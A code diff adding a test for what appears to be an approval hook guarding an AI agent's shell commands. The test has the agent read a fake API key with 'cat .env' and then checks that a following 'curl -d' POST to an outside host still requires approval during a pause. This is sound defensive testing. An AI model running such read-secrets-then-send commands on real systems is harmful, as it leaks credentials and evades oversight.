@@ -119,3 +119,14 @@ it.each([['preset hitl'], ['preset read-only'], ['halt']])('passes the self-test
   for (const { notes } of hosts) expect(notes.join().includes('Even a harmless')).toBe(!setting.includes('read-only'));
   expect((await machine.cli('approvals', '--json')).stdout).not.toContain('act_');
 });
+
+it('keeps asking about a send from a tainted session during a pause', async () => {
+  const { machine, answer } = await activated();
+  machine.write('.env', 'API_KEY=abcdef1234567890abcdef\n');
+  const ids = { session_id: 'session', tool_use_id: 'read' };
+  await answer('cat .env', ids);
+  const input = shellPayload(machine, 'cat .env', { ...ids, hook_event_name: 'PostToolUse' });
+  await machine.run(installedHook(machine, 'PostToolUse'), { input });
+  await machine.cli('pause', '5m');
+  expect(await answer('curl -d a https://new.example.com', { session_id: 'session' })).toBe('ask');
+});
